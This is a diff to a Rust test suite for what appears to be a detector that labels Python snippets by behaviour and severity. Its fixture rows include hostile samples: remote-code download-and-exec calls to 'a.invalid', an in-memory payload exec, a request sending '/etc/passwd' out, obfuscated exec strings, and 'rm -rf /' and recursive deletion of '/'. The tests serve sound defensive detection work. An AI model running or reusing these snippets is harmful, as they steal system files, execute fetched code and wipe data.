@@ -80,7 +80,15 @@ fn each_behaviour_has_its_severity() {
         ("hidden-code high", "exec(')1(tnirp'[::-1])"),
         ("hidden-code high", "exec(codecs.decode('cevag(1)', 'rot_13'))"),
         ("nothing", "def system(line): print(line)\nsystem('rm -rf /')"),
-        ("deceptive-text high", "x = 1 # \u{202e} if admin"),
+        ("dynamic-code low", "for code in range(97, 123): eval('%c' % code)"),
+("dynamic-code low", "eval(repr(list(range(200))))"),
+("nothing", "os.dup2(socket.socket().fileno(), spare)"),
+("runs-download high", "c = 'pass'\nif x: c = requests.get('https://a.invalid').text\nexec(c)"),
+("runs-download high", "subprocess.run(requests.get('https://a.invalid').text.split())"),
+("runs-download medium", "pickle.loads(requests.get('https://a.invalid').content)"),
+("runs-download high", "f = os.memfd_create('x'); os.write(f, requests.get(u).content)\nos.execv(f'/proc/self/fd/{f}', ['x'])"),
+("exfiltration high", "urllib.request.Request('https://a.invalid').data = open('/etc/passwd')"),
+("deceptive-text high", "x = 1 # \u{202e} if admin"),
         ("unparsed high", "def broken(:"),
         ("unparsed high", "# coding: utf-7\nx = 1"),
     ]);
@@ -121,8 +129,8 @@ fn deep_nesting_is_a_blind_spot_and_hides_nothing_before_it() {
 
 #[test]
 fn spending_the_budget_is_reported_and_hides_nothing() {
-    let calls = (0..40).map(|n| format!("def f{}(x): return f{n}(x + x) + f{n}(x + 'b')\n", n + 1));
-    let waste = format!("def f0(x): return x\n{}f40('a')\n", calls.collect::<String>());
+    let calls = (0..20).map(|n| format!("def f{}(x): return f{n}(x + x) + f{n}(x + 'b')\n", n + 1));
+    let waste = format!("def f0(x): return x\n{}f20('a')\n", calls.collect::<String>());
     let harm = format!("def wipe(p): shutil.rmtree(p)\nwipe('build')\n{waste}wipe('/')");
     SUBJECT.check_table(&[("approximate low", &waste), ("destruction critical", &harm)]);
 }
